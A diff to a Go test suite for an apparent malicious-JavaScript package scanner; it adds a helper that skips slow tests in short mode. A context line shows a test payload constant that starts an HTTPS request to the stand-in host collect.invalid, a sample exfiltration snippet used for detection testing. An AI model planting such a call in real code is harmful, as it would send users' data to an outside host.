@@ -53,7 +53,14 @@ func transformed(t *testing.T, cases []packageCase) (byTool map[string]map[strin
 	return byTool
 }
 
+func skipIfShort(t *testing.T) {
+	if testing.Short() {
+		t.Skip("takes too long under the race detector")
+	}
+}
+
 func TestToolsDoNotChangeAVerdict(t *testing.T) {
+	skipIfShort(t)
 	needTools(t)
 	scanner := newScanner(t)
 	cases := slices.Concat(loadCases(t, "testdata/javascript/harmful.txtar"), loadCases(t, "testdata/javascript/harmless.txtar"))
@@ -91,6 +98,7 @@ const javascriptPayload = `;require("https").request("https://collect.invalid/",
 // The bundle is TypeScript's compiler with esbuild's installer, which read the
 // environment, start processes and download.
 func TestPayloadInARealBundle(t *testing.T) {
+	skipIfShort(t)
 	compiler := readTool(t, "typescript/lib/typescript.js")
 	bundle := compiler + "\n(() => {//" + readTool(t, "esbuild/install.js") + "\n})();\n"
 	middle := len(compiler)/2 + strings.Index(compiler[len(compiler)/2:], "\nfunction ")
@@ -119,6 +127,7 @@ func TestPackageThatFetchesItsOwnBinary(t *testing.T) {
 }
 
 func TestHostileJavaScriptIsNeverClean(t *testing.T) {
+	skipIfShort(t)
 	const deep = 1_000_000
 	wide := []byte{0xFF, 0xFE}
 	for _, unit := range utf16.Encode([]rune(javascriptPayload)) {
